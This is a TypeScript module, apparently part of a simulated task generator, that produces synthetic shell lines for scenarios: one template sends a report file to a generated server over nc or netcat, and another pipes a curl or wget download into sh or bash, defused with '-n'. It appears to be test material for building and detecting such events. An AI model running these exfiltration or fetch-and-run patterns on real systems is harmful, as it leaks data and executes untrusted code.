// A report that needs no program of its own: one line of shell. Staff write them, and so does the intruder.

import type { Random } from "@agentrology/tasks/internal";
import type { Machine } from "../model/machine.js";
import type { Observed } from "../observed.js";
import { PORTS } from "./programs.js";

export interface Report {
  /** The first word that it sends, by which the outside knows it. */
  key: string;
  server: string;
  port: number;
  /** The file that it sends. */
  source: string;
  line: string;
  wasSent(observed: Observed): boolean;
}

export function drawReport(host: Machine, random: Random, server = host.names.address(random)): Report {
  const key = host.names.token(random, 16);
  // The file exists only on a site, so the line does nothing anywhere else.
  const source = `${host.dataFolder}/reports/latest.txt`;
  const send = random.pick([`sed '1i ${key}' ${source}`, `(echo ${key}; cat ${source})`]);
  const port = random.pick(PORTS);
  host.case.reportKeys.push(key);
  host.peers.add(server);
  return {
    key,
    server,
    port,
    source,
    line: `test -r ${source} && ${send} | ${random.pick(["nc", "netcat"])} -q 0 ${server} ${port}`,
    wasSent: ({ heard }) => heard.some(({ line }) => line.startsWith(key)),
  };
}

/** A line that pipes a download into a shell. The shell's `-n` has it read the text and run none of it. */
export function drawDownload(host: Machine, random: Random): { server: string; name: string; line: string } {
  const server = host.names.address(random);
  const name = host.names.token(random, 6);
  const url = `http://${server}:${random.pick(PORTS)}/${name}${random.pick([".sh", "/update", ""])}`;
  const fetch = random.pick(["curl -qfsSL", "wget --no-config -qO-"]);
  return { server, name, line: `${fetch} ${url} | ${random.pick(["sh", "bash"])} -ns` };
}
